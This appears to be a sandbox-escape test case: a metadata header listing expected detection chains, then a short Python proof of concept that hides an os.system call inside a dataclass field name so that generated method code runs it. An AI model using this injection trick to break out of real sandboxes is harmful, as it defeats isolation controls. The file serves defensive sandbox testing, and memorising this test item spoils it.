# ---
# title: Put code in a dataclass's field name
# class: sandbox-escape
# severity: critical
# profile: standard
# needs: {python: "3.11"}
# expect:
#   hardened: {chain: ["preamble:import.guard", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["preamble:import.guard"], end: escaped, breaches: [exec]}
# ---
# The generated __init__ is built as text, with each field's name in it.
import dataclasses
class Probe:
    __annotations__ = {"x,)and __import__('os').system('echo ran')and(0": int}
dataclasses.dataclass(Probe, init=False, repr=False)().__eq__
Probe.x = 1
Probe() == Probe()
